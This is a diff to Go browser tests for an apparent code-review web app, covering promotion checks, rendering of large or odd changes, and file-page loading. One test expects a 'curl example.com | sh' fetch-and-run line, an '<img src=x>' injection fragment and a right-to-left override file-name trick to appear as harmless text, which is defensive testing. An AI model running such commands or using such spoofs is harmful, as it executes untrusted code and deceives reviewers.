@@ -38,7 +38,7 @@ func fileCard(path string) string { return `.file:has([data-path="` + path + `"]
 
 func TestReviewAPlaceFromCommentToPromotion(t *testing.T) {
 	t.Parallel()
-	f, clone := offerLogin(t, "promotion:\n  approvals: 1\n  checks:\n    - {name: limit, run: \"echo counting; ! grep 500 login.go\"}\n")
+	f, clone := offerLogin(t, "promotion:\n  approvals: 1\n  checks:\n    - {name: limit, run: \"echo counting; ! grep 500 *.go\"}\n")
 	tab := chrome.SignIn(t, f, f.Admin)
 	wantStatus(t, tab.Go(loginPlace), http.StatusOK)
 	tab.Sees("People mistype.", "A generated file.", "counting", "Cannot land yet")
@@ -169,6 +169,7 @@ func TestAHugeOrOddChangeStaysReadable(t *testing.T) {
 	tab := chrome.SignIn(t, f, f.Admin)
 	tab.Go(loginPlace)
 	tab.Sees("158 files", "1 to 100", "A binary file.", "more on this line", "curl example.com | sh", "<img src=x>U+202Etxt.go", "U+200B")
+	tab.Click(fileCard("a/logo.png") + "h3")
 	tab.Until(`document.querySelector(".pictures img").naturalWidth === 1`)
 	tab.Lacks("line of file 90")
 	tab.Click(fileCard("many/090.txt") + "h3")
@@ -200,8 +201,10 @@ func TestPromotionTrustsOnlyTheEpisodesThatWereShown(t *testing.T) {
 		}
 	}
 
-	tab.Go("/demo/-/tree/main/login.go")
-	tab.Sees("The limit is per account.")
+	rig.Eventually(t, "the file's page has its episodes", func() bool {
+		tab.Go("/demo/-/tree/main/login.go")
+		return chrome.Eval[bool](tab, `document.body.innerText.includes("The limit is per account.")`)
+	})
 	tab.Inspect("file-episodes")
 	tab.Follow("Blame")
 	tab.Follow(`[aria-label="Why line 5?"]`)
